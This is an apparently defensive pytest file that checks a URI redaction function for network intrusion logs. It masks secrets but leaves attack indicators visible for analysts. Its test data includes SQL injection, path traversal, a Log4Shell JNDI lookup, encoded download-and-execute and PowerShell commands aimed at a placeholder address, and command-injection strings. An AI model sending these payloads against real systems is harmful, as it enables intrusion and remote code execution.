from base64 import b64encode

import pyarrow as pa
import pytest

from nidscli.protocols.columns import last_segments
from nidscli.protocols.redaction import redacted, redacted_uri, redacted_uris
from tests.flows.event_builders import event, event_tables

SECRET = "Zq7hunter2Xw9Lm4Pk8Rt6Yb3Nc5Vd1Gf"
WITH_SECRETS = [
    "/login?user=ann&password={}&next=/home",
    "/login?PWD={}",
    "/cmd.php?c=net+user+ann+{}+/add",
    "/cmd.php?c=mysql%20-uroot%20-p{}%20shop",
    "/weather?appid={0}&community={0}",
    "/login?u=ann&p={}",
    "/login?user%5Bpassword%5D={}&x=1",
    "/login?pass%77ord={}",
    "/login?newpass={}",
    "/check_user.cgi?loginuse=admin&loginpas={}",
    "/setup?rootpw={0}&mypass={0}&wpakey={0}",
    "/connexion?mot_de_passe={}",
    "/announce?passkey={}&left=0",
    "/soap?q=<user>ann</user><password>{}</password>",
    "/soap?q=%3CPassword%3E{}%3C%2FPassword%3E",
    "/ws?header=Bearer%20{}",
    "ann:{}@a.example:443",
    "/api?apiKey={}&page=2",
    "/api?access_token={}",
    "/cb?code={}&state=1",
    "/s3?X-Amz-Signature={}&X-Amz-Expires=60",
    "/index.php?PHPSESSID={}",
    "/shop;jsessionid={}?item=4",
    "/page#id_token={}",
    "/go?next=https%3A%2F%2Fa.example%2F%3Fsid%3D{}%26page%3D2&x=1",
    "/go?next=%252F%253Ftoken%253D{}%2526a%253D1",
    '/rpc?data={{"user":"ann","password":"{}"}}',
    "/rpc?data=%7B%22password%22%3A%22{}%22%7D",
    "http://ann:{}@a.example/",
    "/go?to=ftp%3A%2F%2Fann%3A{}%40a.example",
    "https://{}@git.example/repo",
    "/bot123456:{}/sendMessage",
    "/api/webhooks/1234/{}",
    "/(S({}))/default.aspx",
    "/reset-password/{}",
    "/api/token/{}/items",
    "/feed?u={}&page=2",
    "/feed?{}",
    "/go?next=%2Ffeed%3Fu%3D{}%26page%3D2",
    "/share/{}/report.pdf",
    "/login?next=/share/{}/report",
    "/login?next=https%3A%2F%2Fa.example%2Fshare%2F{}&x=1",
    "http://a.example/{}",
    "(&(uid=ann)(userPassword={})(ou=staff))",
]
WITHOUT = [
    "/cmd.php?c=net+user+ann+/domain",
    "/search?q=password+reset&keyword=monkey&author=ann&country_code=de&p=2",
    "/item?id=1'%20UNION%20SELECT%20password%20FROM%20users--",
    "/cgi-bin/../../../etc/passwd",
    "/login?password=&user=ann",
    "/password/reset",
    "/announce?info_hash=abc&passive=1&compass=n&bypass=1",
    "http://[::1]/mail/ann@b.example",
    "mailto:ann@a.example",
    "http://a.example:8080/mail/ann@b.example",
    "(&(objectClass=user)(ms-Mcs-AdmPwd=*))",
    "/x.php?c=d2dldCBodHRwOi8vMTkyLjAuMi43L2EuczsgY2htb2QgK3ggYS5z",  # a command in Base64
    "/x.php?c=SQBFAFgAIAAoAE4AZQB3AC0ATwBiAGoAZQBjAHQAIABOAGUAdAAuAFcAZQBiAEMAbABpAGUAbgB0ACkA",  # and in UTF-16
    "/x.php?c=756e696f6e2073656c65637420312c322c332c34",
    "/x.jsp?state=rO0ABXNyABFqYXZhLnV0aWwuSGFzaFNldLpEhZWWuLc0AwAAeHB3DA",  # a Java object
    "/?x=${jndi:ldap://192.0.2.7:1389/Zq7hunter2Xw9Lm4Pk8Rt6Yb3}",
    "/view?page=..%2F..%2F..%2F..%2Fwindows%2Fwin.ini",
    "/item?id=1+AND+4821+IN+SELECT+0x71786b7a71+FROM+dual",
    "/view?page=/Windows/System32/drivers/etc/hosts&log=/var/log/apache2/access_log",
    "/cgi?name=" + "A" * 300,
    "/rest/GetCustomerAccountByName?report=quarterly-sales-2024-emea_final",
    "/drop/Zq7hunter2Xw9Lm4Pk8Rt6Yb3Nc5Vd1Gf.exe",
    "/samples/9e107d9d372bb6826bd81d3542a419d6?md5=9e107d9d372bb6826bd81d3542a419d6",
    "/orders/3f2504e0-4f89-41d3-9a0c-0305e82c3301",
    "http://Zq7hunter2Xw9Lm4Pk8Rt6Yb3Nc5Vd1Gf/",
    "",
]


@pytest.mark.parametrize("form", WITH_SECRETS)
def test_the_secret_is_masked_and_nothing_else(form):
    assert redacted_uri(form.format(SECRET)) == form.format("***")


def test_a_password_may_hold_separators_and_a_token_may_stand_anywhere():
    assert redacted_uri("/login?password=a;b=c/d?e#f%26g&user=ann") == "/login?password=***&user=ann"
    assert redacted_uri("ftp://ann:p/s#s@a.example/x") == "ftp://ann:***@a.example/x"
    assert redacted_uri("ftp://ann:p@ss@a.example/") == "ftp://ann:***@a.example/"
    assert redacted_uri("/x/eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2ln?a=1") == "/x/***?a=1"
    assert redacted_uri(f"/clone?x=ghp_{SECRET}&a=1") == "/clone?x=***&a=1"


@pytest.mark.parametrize(
    "token",
    [
        "9e107d9d372bb6826bd81d3542a419d6",
        "AKIA" + "EXAMPLEEXAMPLE00",
        "sk-proj-" + "example_Example_example_1",
        "wJal%2BXUtn7FEMI%2FK7MDxNG%2FbPxRfiCY4q%3D%3D",
        "wJalUtn7FEMIK7MDxNGbPxRfi%2Fa1",
        "k3j9x0q2m8v5b1n7c4z6w8r2",
        b64encode(b"ann:hunter2-and-more").decode(),
        b64encode(b'{"user": "ann", "password": "hunter2"}').decode(),
        "eyJhbGciOiJkaXIifQ..48V1_ALb6US04U3b.5eym8TW_c8SuK0lt.XFBoMYUZodetZdvTiFvSkQ",
    ],
)
def test_a_token_is_known_by_its_shape_under_any_name(token):
    uris = pa.array([f"/a?x={token}&y=1", f"/api/{token}/items"])
    assert redacted_uris(uris).to_pylist() == ["/a?x=***&y=1", "/api/***/items"]


@pytest.mark.parametrize("uri", WITHOUT)
def test_what_an_analyst_needs_stays(uri):
    assert redacted_uri(uri) == uri


def test_a_column_is_masked_as_its_cells_are():
    uris = [form.format(SECRET) for form in WITH_SECRETS] + WITHOUT
    assert redacted_uris(pa.array([*uris, None])).to_pylist() == [*map(redacted_uri, uris), None]


def test_a_host_header_and_a_user_agent_lose_their_secrets():
    row = event("http", 0, host=f"ann:{SECRET}@a.example", user_agent=f"app/1 token={SECRET}")
    (shown,) = redacted("http", event_tables([row])["http"]).to_pylist()
    assert (shown["host"], shown["user_agent"]) == ("ann:***@a.example", "app/1 token=***")


def test_events_lose_their_bodies_and_the_secrets_in_referrers():
    row = event("http", 0, uri=f"/?token={SECRET}", referrer=f"http://a.example/?sid={SECRET}", request_body=SECRET)
    (shown,) = redacted("http", event_tables([row])["http"]).to_pylist()
    assert (shown["uri"], shown["referrer"]) == ("/?token=***", "http://a.example/?sid=***")
    assert SECRET not in str(shown)


def test_a_secret_at_the_end_of_a_path_is_no_files_name():
    uris = pa.array(["/api/password/hunter2?x=1", f"/v1/{SECRET}", "/files/setup.exe?token=1", None])
    assert last_segments(uris).to_pylist() == ["***", "***", "setup.exe", None]
